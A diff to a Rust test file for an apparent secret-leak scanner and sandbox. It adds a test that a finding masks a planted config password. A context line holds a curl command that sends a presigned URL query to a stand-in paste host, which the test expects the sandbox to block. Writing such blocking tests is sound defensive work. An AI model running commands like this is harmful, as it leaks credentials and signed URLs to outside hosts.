@@ -159,3 +159,11 @@ fn a_presigned_url_may_be_used_on_any_host_but_not_pasted() {
         sandbox.stops(&format!("curl 'http://paste.example/a?{}'", invent::fill(query)));
     }
 }
+
+#[test]
+fn a_finding_shows_no_letter_of_a_password() {
+    let sandbox = Sandbox::new();
+    sandbox.write("app/db.ini", format!("host = db.harbourlane.net\npassword = {}!88\n", "Tangerine"));
+    let output = sandbox.guarded("looselips scan app").stdout;
+    assert!(output.contains("credential **** (chosen-password)"), "{output}");
+}
